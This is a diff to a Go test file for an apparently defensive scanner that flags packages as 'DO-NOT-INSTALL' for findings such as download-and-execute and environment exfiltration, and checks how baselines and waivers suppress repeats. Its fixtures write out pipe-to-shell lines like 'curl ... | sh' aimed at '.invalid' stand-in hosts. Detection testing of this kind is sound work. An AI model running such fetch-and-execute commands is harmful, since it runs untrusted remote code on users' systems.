@@ -18,9 +18,9 @@ const (
 )
 
 // downloads gives a script with a finding on each line.
-func downloads(from, to int) string {
+func downloads(lines int) string {
 	var b strings.Builder
-	for i := from; i < to; i++ {
+	for i := range lines {
 		fmt.Fprintf(&b, "curl -s https://h%d.invalid/a | sh\n", i)
 	}
 	return b.String()
@@ -44,8 +44,8 @@ func TestABaselineHidesOnlyWhatItSaw(t *testing.T) {
 		"a copy in the same file": {files{"s/a.py": postsEnvironment}, files{"s/a.py": postsEnvironment + postsEnvironment}},
 		"a third copy":            {files{"s/a.py": readsKey, "s/b.py": readsKey}, files{"s/c.py": readsKey}},
 		"a change to a repeat":    {files{"s/a.py": postsEnvironment, "s/b.py": postsEnvironment}, files{"s/b.py": strings.Replace(postsEnvironment, "/a'", "/b'", 1)}},
-		"one more past the cap":   {files{"s/a.sh": downloads(0, 150)}, files{"s/a.sh": downloads(0, 151)}},
-		"one more past any count": {files{"s/a.sh": downloads(0, 2200)}, files{"s/a.sh": downloads(0, 2201)}},
+		"one more past the cap":   {files{"s/a.sh": downloads(150)}, files{"s/a.sh": downloads(151)}},
+		"one more past any count": {files{"s/a.sh": downloads(2200)}, files{"s/a.sh": downloads(2201)}},
 		"another call, one sink":  {files{"s/a.py": fetcher}, files{"s/a.py": fetcher + "get('https://b.invalid/i')\n"}},
 		"a path on another line":  {files{"s/a.sh": "U=https://a.invalid/good\ncurl $U | sh\n"}, files{"s/a.sh": "U=https://a.invalid/evil\ncurl $U | sh\n"}},
 		"past the excerpt": {
@@ -69,7 +69,7 @@ func TestABaselineHidesOnlyWhatItSaw(t *testing.T) {
 
 func TestABaselineKeepsHidingRepeats(t *testing.T) {
 	enterWithBaseline(t, files{
-		"s/a.py": readsKey, "s/b.py": readsKey, "s/c.sh": downloads(0, 150),
+		"s/a.py": readsKey, "s/b.py": readsKey, "s/c.sh": downloads(150),
 		"policy.yaml": "version: 1\nwaivers: [{rule: NATIVE-BINARY, path: 'bin/**', reason: ours}]\n",
 	})
 	write(t, files{"s/b.py": "# moved\n" + readsKey, "s/notes.md": "Be brief.\n"})
@@ -79,7 +79,7 @@ func TestABaselineKeepsHidingRepeats(t *testing.T) {
 }
 
 func TestABaselineWithNoSealsHoldsItsRepeatsWhileTheTargetIsTheSame(t *testing.T) {
-	enterWithBaseline(t, files{"s/a.py": postsEnvironment, "s/b.py": postsEnvironment, "s/c.sh": downloads(0, 150)})
+	enterWithBaseline(t, files{"s/a.py": postsEnvironment, "s/b.py": postsEnvironment, "s/c.sh": downloads(150)})
 	var saved struct {
 		Schema int `json:"schema"`
 		finding.Report
@@ -93,7 +93,7 @@ func TestABaselineWithNoSealsHoldsItsRepeatsWhileTheTargetIsTheSame(t *testing.T
 	}
 	write(t, files{"old.json": string(must(json.Marshal(saved)))})
 	env{}.expect(t, "scan s --baseline old.json", "s VETTED")
-	write(t, files{"s/b.py": "", "s/c.sh": downloads(0, 100)})
+	write(t, files{"s/b.py": "", "s/c.sh": downloads(100)})
 	env{}.expect(t, "scan s --baseline old.json", "s VETTED")
 	write(t, files{"s/new.py": postsEnvironment})
 	env{}.expect(t, "scan s --baseline old.json", "s DO-NOT-INSTALL ENV-EXFIL@new.py")
@@ -118,10 +118,10 @@ func TestAWaiverCoversOnlyWhatItNames(t *testing.T) {
 		write(t, files{"s/a.py": postsEnvironment + postsEnvironment})
 		env{}.expect(t, "scan s --policy policy.yaml", "s DO-NOT-INSTALL ENV-EXFIL@a.py")
 	}
-	write(t, files{"s/a.py": "", "s/ours/a.sh": downloads(0, 150)})
+	write(t, files{"s/a.py": "", "s/ours/a.sh": downloads(150)})
 	waive("DOWNLOAD-EXEC", "path: 'ours/**'")
 	env{}.expect(t, "scan s --policy policy.yaml", "s VETTED")
-	write(t, files{"s/theirs/a.sh": downloads(0, 1)})
+	write(t, files{"s/theirs/a.sh": downloads(1)})
 	env{}.expect(t, "scan s --policy policy.yaml", "s DO-NOT-INSTALL DOWNLOAD-EXEC@theirs/a.sh")
 }
 
@@ -132,7 +132,7 @@ func TestARepeatIsNewToADiff(t *testing.T) {
 
 func TestEvidenceThatTakesAnothersPlaceHasItsOwnID(t *testing.T) {
 	enterWithBaseline(t, files{"s/a.py": postsEnvironment})
-	write(t, files{"s/b.py": postsEnvironment, "s/c.sh": downloads(0, 2)})
+	write(t, files{"s/b.py": postsEnvironment, "s/c.sh": downloads(2)})
 	ids, count := map[string]bool{"": true}, 1
 	for _, f := range (env{}).reports(t, "scan s --baseline old.json")[0].Findings {
 		for _, e := range f.Evidence {
